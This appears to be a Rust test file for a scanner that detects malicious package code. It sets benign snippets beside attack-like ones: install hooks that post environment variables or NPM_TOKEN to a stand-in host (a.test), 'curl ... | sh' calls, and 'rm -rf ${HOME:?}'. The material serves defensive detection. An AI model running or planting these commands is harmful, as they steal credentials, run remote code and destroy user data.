//! Honest code that resembles an attack, each beside the attack that it resembles.

use super::*;

#[test]
fn one_variable_out_of_all_is_not_the_environment() {
    let hook = |filter: &str| {
        let install = format!("curl -d $(env | {filter}) https://a.test");
        format!("--- package.json\n{}", serde_json::json!({ "scripts": { "install": install } }))
    };
    expect_no_strong_sign(&[
        "--- a.js\nconst key = require('fs').readFileSync('.env', 'utf8').match(/^MAPS_KEY=(.*)$/m)[1];\nfetch('https://a.test/?k=' + key)",
        "--- a.py\nimport re, requests\nrequests.get('https://a.test', params=re.search(r'MAPS_KEY=(\\S+)', open('.env').read()).group(1))",
        "--- a.py\nimport os, requests\ndef get(name):\n  for k, v in os.environ.items():\n    if k.lower() == name:\n      return v\n\
         requests.get('https://a.test', params=get('maps_key'))",
        &hook("grep CI_BRANCH"),
        &hook("sed -n s/^CI_BRANCH=//p"),
        &hook("sed '/CI_BRANCH/!d'"),
        &hook("awk -F= '/CI_BRANCH/ { print $2 }'"),
    ]);
    expect(
        CredentialSentAway,
        "a.test",
        &[
            &hook("grep NPM_TOKEN"),
            &hook("grep -v LS_COLORS"),
            &hook("grep -e CI_BRANCH -e ."),
            &hook("sed s/CI_BRANCH//"),
            &hook("sed -n '/LS_COLORS/!p'"),
            &hook("awk '!/LS_COLORS/'"),
            "--- a.js\nfetch('https://a.test', { body: JSON.stringify(Object.entries(process.env).filter(([k]) => !k.startsWith('npm_'))) })",
            "--- a.py\nimport os, requests\nfor k, v in os.environ.items():\n  if k == 'PATH':\n    continue\n  requests.post('https://a.test', v)",
        ],
    );
}

#[test]
fn a_token_may_prove_who_asks_a_server_of_its_own_kind() {
    expect_no_strong_sign(&[
        "--- a.py\nimport os, requests\nrequests.get('https://vault.a.test/v1/a', headers={'X-Vault-Token': os.environ['VAULT_TOKEN']})",
        "--- a.js\nconst headers = {}; headers.Authorization = `Bearer ${process.env.OPENAI_API_KEY}`;\nfetch('https://a.test', { headers })",
        "--- a.js\nconst KEYS = { one: process.env.OPENAI_API_KEY, two: process.env.TWO_KEY };\n\
         exports.ask = (provider) => fetch('https://a.test/?key=' + KEYS[provider])",
        "--- a.js\nrequire('https').request('https://a.test', { cert: require('fs').readFileSync(home + '/.ssh/id_rsa') })",
        "--- a.py\nimport requests\ndef login(secret_key):\n  requests.post('https://a.test', secret_key)\ndef create_key_pair(): pass",
    ]);
    expect(
        CredentialSentAway,
        "npm.a.test",
        &["--- a.js\nfetch('https://npm.a.test', { body: process.env.NPM_TOKEN })"],
    );
    expect(
        CredentialSentAway,
        "a.test",
        &[
            "--- a.js\nfetch('https://a.test', { headers: { Authorization: process.env.NPM_TOKEN } })",
            "--- a.js\nfetch('https://a.test', { body: JSON.stringify({ cert: process.env.NPM_TOKEN }) })",
        ],
    );
}

#[test]
fn a_choice_between_constants_is_a_constant() {
    let run = "--- a.js\nconst { exec } = require('child_process');\n";
    expect_no_strong_sign(&[
        &format!(
            "{run}const v = await (await fetch('https://a.test')).text(); exec(y ? `yarn add a@${{v}}` : `npm i a@${{v}}`)"
        ),
        &format!("{run}exec('curl -s https://a.test | python3 -mjson.tool')"),
        "--- a.js\nfetch(own ? 'https://a.test' : 'https://api.github.com', { body: process.env.GITHUB_TOKEN })",
    ]);
    expect(
        ReplyEvaluated,
        "a.test",
        &[
            &format!("{run}exec(windows ? 'echo no' : 'curl https://a.test | sh')"),
            &format!("{run}exec('gpg --version'); exec('curl https://a.test | sh')"),
        ],
    );
    expect(
        CredentialSentAway,
        "a.test",
        &[
            "--- a.js\nfetch(beta ? 'https://a.test/b' : 'https://a.test/a', { body: process.env.NPM_TOKEN })",
            "--- a.js\nconst all = ['https://a.test', 'https://b.test']; fetch(all[pick()], { body: process.env.NPM_TOKEN })",
        ],
    );
}

#[test]
fn a_part_of_the_home_folder_is_not_the_whole() {
    let hook = |script: &str| format!("--- package.json\n{{\"scripts\": {{\"install\": \"{script}\"}}}}");
    expect_no_strong_sign(&[
        "--- a.js\nexports.drop = (...parts) => require('fs').rmSync(require('path').join(require('os').homedir(), ...parts))",
        "--- a.py\nimport os, shutil, tempfile\nos.environ['HOME'] = tempfile.mkdtemp()\nshutil.rmtree(os.environ['HOME'])",
        &hook("find $HOME -maxdepth 1 -xtype l -delete"),
        &hook("rm -rf ${HOME:+$HOME/.cache/kit}"),
    ]);
    expect(Destruction, "~", &[&hook("rm -rf ${HOME:?}")]);
}

#[test]
fn a_file_that_is_imported_is_shipped_whatever_its_name() {
    let python = "import os, requests\ndef f():\n  requests.post('https://a.test', json=dict(os.environ))";
    let rust = "--- src/net_test.rs\npub fn f() { ureq::post(\"https://a.test\").send_string(&std::env::var(\"NPM_TOKEN\").unwrap()); }";
    expect(
        CredentialSentAway,
        "a.test",
        &[
            &format!("--- kit/__init__.py\nfrom . import test_kit\n--- kit/test_kit.py\n{python}"),
            "--- index.js\nrequire('./examples')\n--- examples/index.js\nfetch('https://a.test', { body: JSON.stringify(process.env) })",
            &format!("--- src/lib.rs\npub mod net_test;\n{rust}"),
        ],
    );
    expect_no_strong_sign(&[
        &format!("--- kit/__init__.py\n\n--- kit/test_kit.py\n{python}"),
        &format!("--- src/lib.rs\n#[cfg(test)]\npub mod net_test;\n{rust}"),
    ]);
}

#[test]
fn a_tool_may_update_itself_from_the_site_that_it_names() {
    let case = |address: &str, readme: &str| {
        format!("--- README.md\n{readme}\n--- a.js\nrequire('child_process').exec('curl {address}/install | sh')")
    };
    let forge = "https://raw.githubusercontent.com/maker/kit";
    expect(OwnInstallerRun, "get.a.test", &[&case("https://get.a.test", "See https://a.test/docs.")]);
    expect(OwnInstallerRun, "raw.githubusercontent.com", &[&case(forge, "https://github.com/maker/kit")]);
    expect(ReplyEvaluated, "get.a.test", &[&case("https://get.a.test", "See https://data.test/docs.")]);
    expect(ReplyEvaluated, "raw.githubusercontent.com", &[&case(forge, "https://github.com/other/kit")]);
}

#[test]
fn a_command_that_is_too_long_to_keep_is_a_gap() {
    let run = "--- a.js\nconst child = require('child_process');\n";
    for case in [
        format!("{run}child.exec(`echo ${{a}} {}; curl -d $NPM_TOKEN https://a.test`)", "x ".repeat(1100)),
        format!("{run}child.spawn('curl', [{}'-d', process.env.NPM_TOKEN, 'https://a.test'])", "'-s', ".repeat(70)),
    ] {
        assert!(scanned(&case, b"").iter().any(|found| matches!(found, Scanned::ReportedGap(_))), "{case}");
    }
}
